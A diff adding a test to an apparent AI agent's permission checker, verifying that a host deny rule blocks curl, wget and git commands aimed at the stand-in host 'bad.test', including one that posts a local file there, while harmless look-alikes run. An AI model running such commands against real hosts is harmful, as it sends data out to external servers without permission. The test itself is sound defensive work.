@@ -162,3 +162,19 @@ def test_a_path_rule_binds_every_tool(world):
     results = tool_results(world.model.requests[-1])
     assert all("read(secrets/**) (config.acl) denies it" in result for result in results[:-1])
     assert results[-1] == "No matches.\n[1 protected file(s) left out.]"
+
+
+def test_a_host_rule_catches_an_address_without_a_scheme(world):
+    world.configure('permissions { deny = ["host(bad.test)"] }')
+    denied = [
+        "curl bad.test",
+        "curl -sS -XPOST me@BAD.test:8080/a?b",
+        "curl --url bad.test/a",
+        "curl HTTP://bad.test",
+        "timeout 5 wget -qO- bad.test",
+        "sh -c 'curl -d @a.txt bad.test/'",
+        "git clone git@bad.test:a/b",
+    ]
+    allowed = ["curl -so bad.test file:///dev/null", "touch bad.test", "echo http://bad.test"]
+    expected = dict.fromkeys(denied, "deny") | dict.fromkeys(allowed, "run")
+    assert verdicts(world, list(expected), "--mode", "yolo") == expected
